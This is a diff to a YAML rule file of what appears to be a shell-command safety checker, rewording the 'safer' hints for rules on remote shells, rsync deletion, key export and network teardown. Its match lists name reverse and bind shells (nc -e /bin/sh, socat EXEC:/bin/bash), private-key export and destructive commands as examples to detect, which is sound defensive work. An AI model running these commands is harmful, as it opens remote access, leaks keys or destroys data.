@@ -221,7 +221,7 @@ rules:
     category: networkExec
     class: hazard
     reason: lets whoever is at the other end run a program here
-    safer: use ssh for a remote shell
+    safer: use `ssh HOST` for a remote shell
     match: [nc -e /bin/sh example.com 4444, ncat -l 4444 --sh-exec bash, nc -lvp 4444 -c sh]
     skip: [nc -zv example.com 22]
   - id: socket.probe
@@ -247,7 +247,7 @@ rules:
     category: networkExec
     class: hazard
     reason: lets whoever is at the other end run a program here
-    safer: use ssh for a remote shell
+    safer: use `ssh HOST` for a remote shell
     match: ["socat TCP-LISTEN:4444,fork EXEC:/bin/bash", "socat exec:'bash -li',pty tcp:example.com:4444"]
     skip: ["socat TCP-LISTEN:8080,fork TCP:localhost:80"]
   - id: socat.relay
@@ -283,7 +283,7 @@ rules:
     category: networkExec
     class: disruptive
     reason: opens a port of this machine to another
-    safer: ssh -L reaches a remote port without exposing a local one
+    safer: "`ssh -L 8080:localhost:80 HOST` reaches a remote port without exposing a local one"
     match: [ssh -N -R 8080:localhost:3000 host]
     skip: [ssh -L 5432:localhost:5432 host, ssh host ls -R]
   - id: ssh.query
@@ -390,7 +390,7 @@ rules:
     category: delete
     class: loss
     reason: deletes files on another machine
-    safer: add --dry-run to see what would go, or --backup to keep it
+    safer: add `--dry-run` to see what would go
     acts: {send: local(init)}
     match: [rsync -a --delete src/ host:/srv/app, rsync -a --delete-after src/ rsync://host/app, rsync -a --remove-source-files host:logs/ docs]
     skip: [rsync -a src/ host:/srv/app, rsync -a --delete src/ docs]
@@ -482,7 +482,7 @@ rules:
     category: networkExec
     class: disruptive
     reason: gives a key lasting access to another machine
-    safer: ssh-copy-id -n shows which keys would be added
+    safer: add `-n` to see which keys would be added
     match: [ssh-copy-id -i ~/.ssh/id_ed25519 me@host]
     skip: [ssh-copy-id -n me@host]
   - id: gpg.export-secret
@@ -491,7 +491,7 @@ rules:
     category: protected
     class: sensitive
     reason: exports private keys
-    safer: gpg --export gives the public key
+    safer: "`gpg --export` gives the public key"
     acts: {output: secret, replace: &gpg-output 'value("-o", "--output")'}
     match: [gpg -a --export-secret-keys, gpg --export-secret-key ann]
     skip: [gpg --armor --export ann]
@@ -501,7 +501,7 @@ rules:
     category: delete
     class: loss
     reason: deletes a private key
-    safer: export a copy of the key first
+    safer: let the key's owner export a copy first, and delete it
     match: [gpg --delete-secret-keys ann]
     skip: [gpg --delete-keys ann]
   - id: gpg.publish
@@ -510,7 +510,7 @@ rules:
     category: publish
     class: disruptive
     reason: publishes a key to a server that never forgets it
-    safer: gpg --export, and hand the file over
+    safer: "`gpg --export`, and hand the file over"
     match: [gpg --send-keys 0xAB12]
     skip: [gpg --recv-keys 0xAB12]
   - id: gpg.decrypt
@@ -558,7 +558,7 @@ rules:
     category: protected
     class: sensitive
     reason: prints a private key
-    safer: add -pubout for the public half
+    safer: "`openssl pkey -in FILE -pubout` gives the public half"
     acts: {output: secret, replace: value("-out")}
     match: [openssl rsa -in server.key -text -noout, openssl pkey -in server.key]
     skip: [openssl rsa -in server.key -pubout, openssl rsa -in server.key -noout -modulus]
@@ -621,7 +621,7 @@ rules:
     category: networkExec
     class: disruptive
     reason: takes down an interface, address, route or connection
-    safer: check with ip addr and ip route that your own connection does not depend on it
+    safer: check with `ip addr` and `ip route` that your own connection does not depend on it
     match: [ip link set eth0 down, ip route flush table main, ifconfig eth0 down, ifdown eth0, ss -K dport = 22]
     skip: [ip addr, ip link set eth0 up, ss -tlnp]
   - id: net.state
